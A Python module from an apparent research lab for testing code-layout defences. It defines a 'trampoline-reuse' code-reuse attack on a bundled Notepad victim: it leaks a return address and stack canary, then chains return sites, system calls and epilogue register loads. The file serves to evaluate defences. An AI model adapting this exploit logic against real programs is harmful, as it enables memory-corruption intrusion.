"""A chain of what stays in place however the bodies move: return sites and system calls.

It never reads code from the target, and needs no body's address. Each return site leads on to the
rest of its function, wherever that is now. The one in a loop around `read` reads again, from any
descriptor, if the result register seems to say that the last read was a short one.
"""

from rewritelab.attacks import relay
from rewritelab.attacks.canary import find_canary, leak_canary
from rewritelab.attacks.flow import Flow
from rewritelab.attacks.model import Attack, Attacker, Goal
from rewritelab.attacks.survey import Layout, survey
from rewritelab.attacks.symbolic import Machine, Stack
from rewritelab.attacks.victims.notepad import DRAFT, NOTEPAD, Notepad
from rewritelab.attacks.walk import Code, walk

_LARGEST_FRAME = 4096
_EPILOGUE_STEPS = 100
_EPILOGUE_GUESSES = 16


def _run(attacker: Attacker) -> None:
    layout = survey(attacker)
    canary = find_canary(attacker, layout, DRAFT)
    target = Notepad(attacker.connect())
    target.edit()
    live = relay.leak_return_address(attacker, target, layout)
    canary = leak_canary(attacker, target, canary)
    secrets = canary.secrets(live) if canary else ()

    code = Code(attacker.copy, live.base)
    flow = relay.flow_of(code, live)
    fixed = {
        address
        for address in (*flow.return_sites, *flow.system_calls)
        if (function := live.function_at(address)) and address in function.place[1:]
    }
    attacker.did(
        "list what stays in place",
        f"its own copy has {len(fixed & flow.return_sites)} return sites, "
        f"and {len(fixed - flow.return_sites)} system calls that were not moved",
    )

    starts, note = flow.starts(fixed.__contains__), live.span("saved_note")
    restored = _restored(code, flow, live)
    chain = relay.relay_chain(attacker, code, starts, note, restored, secrets, canary)
    relay.report_chain(attacker, "find gadgets", chain, live)

    relay.deliver(attacker, target, chain, live, relay.return_gap(code, live, live.owner), canary)


def _restored(code: Code, flow: Flow, layout: Layout) -> tuple[tuple[str, int], ...]:
    """The registers that edit_note loads from its frame as it returns: a loader for free."""
    pointer = code.isa.stack_pointer
    machine = Machine({pointer: Stack(0)}, range(0), reach=_LARGEST_FRAME)
    place = layout.span(layout.owner)
    stops = [
        stop
        for site in flow.leading_to(flow.returns, through_calls=False)
        if site in place and site in flow.return_sites
        for stop in walk(code, machine, site, guesses=_EPILOGUE_GUESSES, steps=_EPILOGUE_STEPS)
        if stop.target
    ]
    for stop in sorted(stops, key=lambda stop: stop.machine.guesses):
        if isinstance(end := stop.machine.registers[pointer], Stack):
            return tuple(
                (name, slot.address.offset - end.offset)
                for name, slot in stop.loaded().items()
                if isinstance(slot.address, Stack)
            )
    return ()


ATTACK = Attack(
    "trampoline-reuse",
    "code reuse",
    "chains only what stays in place: return sites and system calls",
    NOTEPAD,
    Goal.RELAY,
    _run,
    trials=1,
)
